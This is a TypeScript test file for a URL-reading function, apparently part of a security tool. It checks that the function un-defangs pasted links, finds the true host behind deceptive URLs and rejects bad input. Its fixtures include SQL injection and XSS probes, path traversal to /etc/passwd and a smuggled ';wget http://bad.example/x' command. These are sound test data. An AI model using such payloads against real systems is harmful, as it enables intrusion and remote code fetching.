import fc from "fast-check";
import { describe, expect, test } from "vitest";
import { readTarget } from "./read-target";
import { InputError, MAX_BODY_BYTES, MAX_URL_BYTES } from "./target";

const read = (url) => readTarget({ url });
const SEEDED = { seed: 4, numRuns: 500 };

test.each([
  ["hxxps://bad[.]example/a", "https://bad.example/a"],
  ["http[:]//bad.example/a", "http://bad.example/a"],
  ["hXXp[://]bad[.]example[:]8080[/]a[.]exe", "http://bad.example:8080/a.exe"],
  ["h[tt]p[s]://bad{.}example", "https://bad.example"],
  ["[https]://bad [.] example/a", "https://bad.example/a"],
  ["h**p://192[.]0[.]2[.]1/", "http://192.0.2.1/"],
  ["fxp://bad(.)example/a(.)zip", "ftp://bad.example/a.zip"],
  ["login(dot)bad[dot]example", "login.bad.example"],
  ["bad DOT example/a", "bad.example/a"],
  ["bad\\.example", "bad.example"],
  ["HtTP:\\\\bad[.]example\\a.doc”", "http://bad.example/a.doc"],
  ["http:\\\\bad.example\\a\\b.pdf’.", "http://bad.example/a/b.pdf"],
  ["https:\\/\\/example.com\\/a", "https://example.com/a"],
  ["https%3A%2F%2Fexample.com%2Fa", "https://example.com/a"],
  ["`https://example.com/a`", "https://example.com/a"],
  [" <https://example.com/B_(c)>\n", "https://example.com/B_(c)"],
  ['("https://example.com/a?b=1").', "https://example.com/a?b=1"],
  ["« https://example.com/a »", "https://example.com/a"],
  ["[the page](https://example.com/a)", "https://example.com/a"],
  ["<URL:https://example.com/a>", "https://example.com/a"],
  ["hxxp://bad[.]example/a),", "http://bad.example/a"],
  ['example.com",', "example.com"],
  ["\ufeffhttps://example.com/a\u200b", "https://example.com/a"],
  ["https://example.com/long/\r\npath", "https://example.com/long/path"],
  ["HTTPS://WWW.Example.COM.:443/Path", "https://www.example.com/Path"],
  ["https://bücher.de/", "https://xn--bcher-kva.de/"],
  ["https://ann:s3@cret@example.com/", "https://ann:***@example.com/"],
  ["Java\tScript:alert(1)", "javascript:alert(1)"],
])("cleans %j", (pasted, url) => {
  expect(read(pasted).url).toBe(url);
});

test.each([
  ["https://bad.example\\@good.example/", "bad.example"],
  ["https://bad.example\\.good.example/", "bad.example"],
  ["https://bad.example#@good.example/", "bad.example"],
  ["https://good.example:pw@bad.example/", "bad.example"],
  ["good.example@bad.example/login", "bad.example"],
  ["https:/\\/bad.example", "bad.example"],
  ["https:bad.example", "bad.example"],
  ["https://%62ad。example/", "bad.example"],
  ["https://exa\u200bmple.com/", "example.com"],
  ["https://نامه\u200cای.com/", "xn--mgba3gch31f060k.com"],
  ["http://3221225985/", "192.0.2.1"],
  ["0xC0000201/a", "192.0.2.1"],
  ["http://[2001:db8::1]:8080/a", "[2001:db8::1]"],
  ["[2001:db8::1]", "[2001:db8::1]"],
  ["http://XN--a.example/", "xn--a.example"],
  ["https://faẞ.de/", "xn--fa-hia.de"],
  ["https://look\u180eout.example/", "lookout.example"],
  ["https://exa\r\nmple.com/a", "example.com"],
  ["localhost:3000", "localhost"],
  ["//cdn.example/a.js", "cdn.example"],
  ["//?author=1", null],
  ["../../etc/passwd", null],
  ["index.php?id=1", null],
])("finds the host of %j", (pasted, host) => {
  expect(read(pasted).host).toBe(host);
});

test.each([
  "/item?id=1'",
  "/item/1'",
  "/item/1)",
  '/item?id=1")',
  '/a">',
  "/?q=<script>alert(1)</script>",
  "/?id=1 or\t1=1\n--",
  "/a/../../%2e%2e/..\\..\\etc/passwd",
  "/?file=a.php\0",
  "/?cmd=;wget http://bad.example/x",
  "/?x=${a[@]}&y=name(.)",
  "/100%?a=%F1",
])("keeps %j as written", (resource) => {
  for (const pasted of [resource, `https://example.com${resource}`, `<example.com${resource}>`]) {
    expect(read(pasted).resource).toBe(resource);
  }
});

test("with a method, anything that starts with a slash is a path, taken verbatim", () => {
  fc.assert(
    fc.property(fc.string({ unit: "binary" }), (rest) => {
      expect(readTarget({ url: `//${rest}`, method: "GET" })).toMatchObject({ host: null, resource: `//${rest}` });
    }),
    SEEDED,
  );
});

describe("refuses", () => {
  test.each([
    [" \u200b", "empty-url"],
    ['""', "empty-url"],
    ["just some words", "not-a-url"],
    ["see https://example.com", "not-a-url"],
    ["ann@example.com", "not-a-url"],
    ["12345", "not-a-url"],
    ["3.14", "not-a-url"],
    ["31/12/2026", "not-a-url"],
    ["report.pdf", "not-a-url"],
    ["C:\\Users\\ann", "not-a-url"],
    ["https://", "not-a-url"],
    ["https://example.com:99999/", "not-a-url"],
    ["https://xn--a.é.example/", "not-a-url"],
    ["https://1.2.3.4.5/", "not-a-url"],
    ["https://www.example.com\nReply", "not-a-url"],
    ["www.example.com\r\n.bad.example/", "not-a-url"],
    ["https://good.examplehttps://bad.example/", "several-urls"],
    ["mailto:ann@example.com?subject=/", "unsupported-scheme"],
    ["file:///etc/passwd", "unsupported-scheme"],
    ["https://good.example/a\nhttps://bad.example/", "several-urls"],
    ["https://good.example/ https://bad.example/", "several-urls"],
  ])("%j", (pasted, code) => {
    expect(() => read(pasted)).toThrow(expect.objectContaining({ code }));
  });

  test("input past the limits, counted in bytes", () => {
    expect(read("/".padEnd(MAX_URL_BYTES, "a")).host).toBeNull();
    expect(() => read("/".padEnd(MAX_URL_BYTES, "é"))).toThrow(expect.objectContaining({ code: "url-too-long" }));
    expect(() => readTarget({ url: "/", body: "a".repeat(MAX_BODY_BYTES + 1) })).toThrow(
      expect.objectContaining({ code: "body-too-long" }),
    );
  });
});

const tricky = fc
  .array(fc.constantFrom(..."a.example b.test 0x7f 1 é %2e .. . / \\ @ : ? # \t \u200b 。 - _".split(" ")))
  .map((pieces) => pieces.join(""));

test("the host is the one that a browser would contact", () => {
  fc.assert(
    fc.property(tricky, (middle) => {
      const url = `https://x.example${middle}/a`;
      fc.pre(URL.canParse(url) && /[^.]/.test(new URL(url).hostname) && !middle.includes("\u200b"));
      expect(read(url).host).toBe(new URL(url).hostname.replace(/\.+$/, ""));
    }),
    SEEDED,
  );
});

test("any text gives a coherent target or an InputError", () => {
  const start = fc.constantFrom("", "https://", "hxxp[:]//", "<", "//", "data:", "google.com/url?q=");
  fc.assert(
    fc.property(start, fc.oneof(tricky, fc.string({ unit: "binary" })), (prefix, rest) => {
      try {
        const { url, host, hostSpan, resource } = read(prefix + rest);
        expect(url.endsWith(resource)).toBe(true);
        expect(url.slice(...hostSpan)).toBe(host ?? "");
      } catch (error) {
        if (!(error instanceof InputError)) throw error;
      }
    }),
    SEEDED,
  );
});
